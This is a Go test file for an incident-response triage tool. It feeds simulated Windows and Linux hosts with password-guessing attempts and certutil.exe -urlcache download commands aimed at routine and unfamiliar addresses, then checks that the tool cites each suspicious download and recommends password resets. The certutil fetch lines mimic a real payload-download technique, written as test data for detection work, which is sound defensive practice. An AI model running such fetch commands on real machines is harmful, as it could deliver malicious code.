package incident_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/daubert-dfir/daubert/internal/base/slice"
	"github.com/daubert-dfir/daubert/internal/casefile/finding"
	"github.com/daubert-dfir/daubert/internal/casefile/review"
	"github.com/daubert-dfir/daubert/internal/incident/answers"
	"github.com/daubert-dfir/daubert/internal/testkit/corpus"
	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
)

const fetch = `C:\Windows\System32\certutil.exe -urlcache -f `

func (c *triaged) quoting(text string) []*finding.Finding {
	return slice.Filter(c.findings, func(f *finding.Finding) bool {
		return slices.ContainsFunc(f.Claims, func(claim finding.Claim) bool { return strings.Contains(fmt.Sprint(claim.Fields), text) })
	})
}

func (c *triaged) suppressedBy(value string) (ids []string) {
	for _, covered := range new(review.Book).Preview(value, "", c.findings) {
		if covered.Suppressed {
			ids = append(ids, covered.Finding)
		}
	}
	return ids
}

func (c *triaged) wantRoutineAndStranger() {
	c.t.Helper()
	routine, stranger := c.quoting("updates.corp.example"), c.quoting("203.0.113.66")
	if len(routine) != 1 || len(stranger) != 1 || routine[0] == stranger[0] {
		c.t.Fatalf("%d findings of the routine, and %d of the stranger\n%s", len(routine), len(stranger), c)
	}
	if got := c.suppressedBy("updates.corp.example"); !slices.Equal(got, []string{routine[0].ID}) {
		c.t.Errorf("the mark suppresses %v", got)
	}
}

func TestARoutineHidesNoUnlikeMatch(t *testing.T) {
	t.Run("corpus", func(t *testing.T) { triageFolder(t, corpus.Path(t, "faults/hidden-match")).wantRoutineAndStranger() })
	for _, pause := range []time.Duration{time.Second, time.Hour} {
		t.Run("the same shell, every "+pause.String(), func(t *testing.T) {
			h := newHost(false)
			shell := h.LogOn(clerk, 2, "-", "-").Running(`C:\Windows\System32\cmd.exe`)
			for i := range 60 {
				shell.Run(fetch + fmt.Sprintf(`http://updates.corp.example/defs-%d.bin D:\defs.bin`, i))
				if i == 40 {
					shell.Run(fetch + `http://203.0.113.66/defs-1.bin D:\defs.bin`)
				}
				h.Wait(pause)
			}
			triage(t, h.Scene).wantRoutineAndStranger()
		})
	}
}

func TestEveryUnlikeMatchOfABurstIsCited(t *testing.T) {
	h := newHost(false)
	shell := h.LogOn(clerk, 2, "-", "-").Running(`C:\Windows\System32\cmd.exe`)
	for i := range 210 {
		shell.Run(fetch + fmt.Sprintf(`http://198.51.100.%d/a.bin D:\a.bin`, i))
	}
	c := triage(t, h.Scene)
	for i := range 210 {
		if len(c.quoting(fmt.Sprintf("198.51.100.%d/", i))) != 1 {
			t.Fatalf("download %d is not cited once", i)
		}
	}
	if len(c.findings) != 3 {
		t.Errorf("%d findings", len(c.findings))
	}
	preview := new(review.Book).Preview("198.51.100.7", "", c.findings)
	if len(preview) != 1 || len(preview[0].Matches) != 1 || preview[0].Suppressed || preview[0].Others != 79 {
		t.Errorf("a mark on one address: %+v", preview)
	}
	if got := new(review.Book).Preview("nothing.example", "", c.findings).Summary(); !strings.Contains(got, "covers no match") {
		t.Error(got)
	}
}

func (c *triaged) wantResets(count int) {
	c.t.Helper()
	resets := slice.Filter(c.Remediation, func(a answers.Action) bool { return strings.HasPrefix(a.Text, "Reset the password of CORP") })
	if len(resets) != count {
		c.t.Errorf("%d accounts to reset, want %d", len(resets), count)
	}
}

func TestEveryGuessedAccountIsToBeReset(t *testing.T) {
	t.Run("corpus", func(t *testing.T) {
		c := triageFolder(t, corpus.Path(t, "faults/thirty-accounts"))
		c.wantResets(30)
		if len(c.Indicators) != 30 {
			t.Errorf("%d addresses", len(c.Indicators))
		}
	})
	for _, address := range []string{intruder, office} {
		t.Run("all from "+address, func(t *testing.T) {
			h := newHost(false)
			for i := range 30 {
				victim := scenetest.Numbered(fmt.Sprint("victim", i), uint32(1200+i))
				h.Guess(25, victim.Name, address, "-")
				h.LogOn(victim, 3, address, "-")
			}
			triage(t, h.Scene).wantResets(30)
		})
	}
}

func TestEachGuessingAddressIsCitedAndMarkedAlone(t *testing.T) {
	h := scenetest.New(false).Linux("web1", scenetest.NoAudit)
	for i := range 30 {
		for user := range 25 {
			h.Guess(1, fmt.Sprint("user", user), fmt.Sprint("203.0.113.", 100+i))
		}
	}
	c := triage(t, h.Scene)
	if len(c.findings) != 30 || len(c.suppressedBy("203.0.113.129")) != 1 {
		t.Errorf("%d findings, and the last address's mark suppresses %v", len(c.findings), c.suppressedBy("203.0.113.129"))
	}
}

func TestAnAddressAtTheEndOfALongCommandIsAnIndicator(t *testing.T) {
	h := newHost(true)
	shell := breakIn(h).Running(`C:\Windows\System32\cmd.exe`)
	shell.Run(`C:\Windows\System32\cmd.exe /c echo ` + strings.Repeat("padding ", 600) + "http://far.example/a")
	c := triage(t, h.Scene)
	if !slices.ContainsFunc(c.Indicators, func(i answers.Indicator) bool { return i.Value == "http://far.example/a" }) {
		t.Errorf("%+v\n%s", c.Indicators, c)
	}
}
